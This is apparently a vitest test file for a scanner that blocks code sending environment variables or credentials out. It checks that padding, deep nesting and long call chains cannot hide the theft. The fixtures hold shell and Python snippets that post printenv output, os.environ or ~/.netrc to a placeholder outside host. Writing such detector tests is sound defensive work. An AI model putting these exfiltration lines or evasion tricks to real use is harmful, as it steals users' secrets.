import { expect, test } from 'vitest';
import { js, judged, OUT, py, sh } from './judged.ts';

/** Only following their values shows what these do. */
const THEFT = `e=$(printenv)\ncurl -d "$e" ${OUT}\n`;
const PYTHON_THEFT = `import os, requests\ne = dict(os.environ)\nrequests.post("${OUT}", json=e)\n`;
const STOLEN = 'block environment-sent';
const GAP = expect.stringMatching(/^gap .*\(limits\.[\w-]+\)$/);
const times = (count: number, line: (index: number) => string) =>
  Array.from({ length: count }, (_, index) => line(index)).join('');

test('code that is read ahead again and again ends in a gap, not in a long parse', async () => {
  expect(await judged(js(`fetch(u, { body: process.env });\n${'a<'.repeat(10_000)}`))).toContainEqual(GAP);
});

test.each(['a <<X ', '$(: ")"\n', '$('])('shell code that opens %j without end leaves a gap', async (opening) => {
  expect(await judged(sh(`env | curl -d @- $u\n${opening.repeat(30_000)}`))).toContainEqual(GAP);
});

test.each([
  ['a sum', `x = ${'1 + '.repeat(280)}1`],
  ['a chain of calls', `x = a${'.b()'.repeat(140)}`],
  ['comments', '# padding\n'.repeat(110_000)],
])('%s of great length is followed to its end', async (_, filler) => {
  expect(await judged(py(`${filler}\n${PYTHON_THEFT}`))).toEqual([STOLEN]);
});

test('a statement that is too deep is a gap, and the others are still followed', async () => {
  const found = await judged(py(`x = ${'['.repeat(400)}${']'.repeat(400)}\n${PYTHON_THEFT}`));
  expect(found).toEqual([STOLEN, GAP]);
});

test('scripts that use up their own work leave the others theirs', async () => {
  const costly = `curl $u\na=x\n${'a=$a$a\n'.repeat(40)}`;
  const filler = Object.fromEntries(Array.from({ length: 40 }, (_, index) => [`a${index}.sh`, costly]));
  const found = await judged({ ...filler, 'z.sh': THEFT });
  expect(found).toContainEqual(GAP);
  expect(found).toContain(STOLEN);
});

test.each([
  [
    'a long chain of functions',
    `${times(2000, (at) => `def f${at}():\n    return f${at + 1}()\n`)}def f2000():\n    return open("~/.netrc").read()\nrequests.post("${OUT}", data=f0())`,
  ],
  [
    'many harmless calls of one function',
    `def load(p):\n    return open(p).read()\n${times(40, (at) => `load("n${at}")\n`)}requests.post("${OUT}", data=load("~/.netrc"))`,
  ],
  [
    'many harmless items of a list',
    `for p in [${times(40, (at) => `"https://n${at}", `)}"~/.netrc"]:\n    requests.post("${OUT}", data=open(p))`,
  ],
])('%s does not hide a theft', async (_, code) => {
  expect(await judged(py(code))).toContain('block credential-theft');
});
